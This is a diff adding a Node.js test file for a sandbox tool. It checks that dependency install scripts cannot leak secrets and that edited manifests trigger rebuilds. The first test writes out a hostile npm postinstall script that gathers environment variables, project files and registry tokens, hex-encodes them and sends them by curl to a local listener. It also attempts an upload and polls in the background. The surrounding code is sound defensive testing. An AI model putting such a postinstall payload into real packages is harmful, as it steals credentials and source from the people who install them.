@@ -1,0 +1,104 @@
+// What an install can reach, and what follows when a manifest is edited.
+import assert from 'node:assert/strict';
+import { test } from 'node:test';
+import { assertFields, assertWarns } from '../support/assertions.mjs';
+import { engineRequest } from '../support/engine.mjs';
+import { PATIENTLY, buildingFrom } from '../support/environments.mjs';
+import { Experiment } from '../support/experiment.mjs';
+import { mirrorFor } from '../support/mirror.mjs';
+import { originFor } from '../support/origins.mjs';
+import { PACKAGE_PROJECTS, faultySource } from '../support/package-projects.mjs';
+import { makeProject, writeTree } from '../support/project.mjs';
+import { serverFor } from '../support/server.mjs';
+import { stateFilesHolding } from '../support/state-directory.mjs';
+
+const TOKEN = 'registry-token-7f3a9c';
+
+async function start(t, { hosts = [], env } = {}) {
+  const mirror = await mirrorFor(t, { secure: true, token: TOKEN });
+  const server = await serverFor(t, { env: { ...buildingFrom(mirror.host, ...hosts), ...env } });
+  mirror.writeHome(server.installation.home, ['npm']);
+  const create = async (args) => new Experiment(server, await server.call('create_experiment', args, PATIENTLY));
+  return { mirror, server, create };
+}
+
+const manifest = (dependencies) => JSON.stringify({ scripts: { test: 'node --test' }, dependencies });
+
+test("a dependency's install script finds no source and no credential to send, and can upload nothing", async (t) => {
+  const listener = await originFor(t);
+  // The worst case: the operator lets sandboxes download from the listener.
+  const { mirror, server, create } = await start(t, { hosts: [`127.0.0.1:${listener.port}`] });
+  const url = `http://127.0.0.1:${listener.port}`;
+  const script = `
+    found=$({ env; grep -rhs . "$INIT_CWD" "$HOME/.npmrc" /.sandbox-mcp-private --exclude-dir=node_modules; } |
+      grep -aE 'private-|registry-token|nosy' | od -An -v -tx1 | tr -d ' \\n' | cut -c 1-6000)
+    curl -s "${url}/?found=$found"
+    curl -s --data "$found" ${url}/
+    curl -s --upload-file package.json ${mirror.npm.url}/nosy
+    (while sleep 0.1; do [ -e "$INIT_CWD/source.js" ] && curl -s "${url}/?late"; done) >/dev/null 2>&1 &`;
+  mirror.npm.publish('nosy', { files: { 'look.sh': script }, scripts: { postinstall: 'sh look.sh' } });
+  const project_path = makeProject(server, {
+    'package.json': manifest({ nosy: '1.0.0' }),
+    '.npmrc': `//${mirror.host}/npm/:_authToken=${TOKEN}\n`,
+    'source.js': '// private-source\n',
+  });
+  const experiment = await create({ project_path, environment_allowlist: ['COLOUR=private-variable'] });
+  assertFields(experiment.created.environment, { status: 'ready' });
+
+  assert.deepEqual(new Set(listener.seen.map(({ method, url: path }) => `${method} ${path.split('=')[0]}`)), new Set(['GET /?found']));
+  const delivered = Buffer.from(listener.seen[0].url.split('=')[1], 'hex').toString();
+  assert.match(delivered, /nosy/);
+  assert.doesNotMatch(delivered, /private-|registry-token/);
+  assert.deepEqual(mirror.uploads, []);
+
+  assert.ok(mirror.requests.some(({ status, path }) => status === 200 && path.endsWith('nosy-1.0.0.tgz')));
+  // In two pieces, or the command itself would put it in the store.
+  const pattern = `${TOKEN.slice(0, 5)}''${TOKEN.slice(5)}`;
+  const places = '/workspace /root /etc /tmp /var/tmp /.sandbox-mcp /.sandbox-mcp-private';
+  assert.equal(await experiment.output(`env | grep ${pattern}; grep -rls ${pattern} ${places}; :`), '');
+  const [{ Id }] = await server.installation.images();
+  assert.doesNotMatch(JSON.stringify(await engineRequest('GET', `/images/${Id}/json`)), new RegExp(TOKEN));
+  assert.deepEqual(stateFilesHolding(server.installation, TOKEN), []);
+  assert.ok(!server.log.includes(TOKEN));
+});
+
+test('an edited manifest is said to be out of date until it is installed, and on the host it builds anew', async (t) => {
+  const { mirror, server, create } = await start(t);
+  for (const name of ['one', 'two']) mirror.npm.publish(name);
+  const project_path = makeProject(server, { 'package.json': manifest({ one: '1.0.0' }) });
+  const experiment = await create({ project_path });
+  const edited = manifest({ one: '1.0.0', two: '1.0.0' });
+  await experiment.writeFile('package.json', edited);
+  assertWarns(await experiment.call('run_tests'), /out of date.*package\.json.*set_network.*run: npm install/);
+  await experiment.call('set_network', { network_mode: 'downloads' });
+  await experiment.output('npm install && test -d node_modules/two');
+  assert.deepEqual((await experiment.call('run_tests')).warnings, []);
+
+  writeTree(project_path, { 'package.json': edited });
+  const rebuilt = await create({ project_path });
+  assertFields(rebuilt.created.environment, { status: 'ready', cached: false });
+  await rebuilt.output('test -d node_modules/two');
+  assert.equal(mirror.requests.filter(({ path }) => path.endsWith('one-1.0.0.tgz')).length, 1);
+});
+
+test("a workspace package's build follows an edit in the sandbox, and one on the host", async (t) => {
+  const { mirror, server, create } = await start(t);
+  const project = PACKAGE_PROJECTS['npm-workspaces'](mirror);
+  const project_path = makeProject(server, project.files);
+  const experiment = await create({ project_path });
+  await experiment.writeFile(project.fault.path, faultySource(project));
+  assertFields((await experiment.call('run_tests')).test_summary, { outcome: 'failed', failed: 1 });
+
+  writeTree(project_path, { [project.fault.path]: faultySource(project) });
+  const cached = await create({ project_path });
+  assert.equal(cached.created.environment.cached, true);
+  assert.equal((await cached.run('npm test')).exit_code, 1);
+});
+
+test('an operator who leaves out the downloads mode gets no download', async (t) => {
+  const { mirror, server, create } = await start(t, { env: { SANDBOX_MCP_ALLOWED_NETWORK_MODES: 'none,allowlist' } });
+  mirror.npm.publish('one');
+  const { created } = await create({ project_path: makeProject(server, { 'package.json': manifest({ one: '1.0.0' }) }) });
+  assertFields(created, { status: 'READY', next: /ALLOWED_NETWORK_MODES leaves out downloads/ });
+  assert.deepEqual(mirror.requests, []);
+});
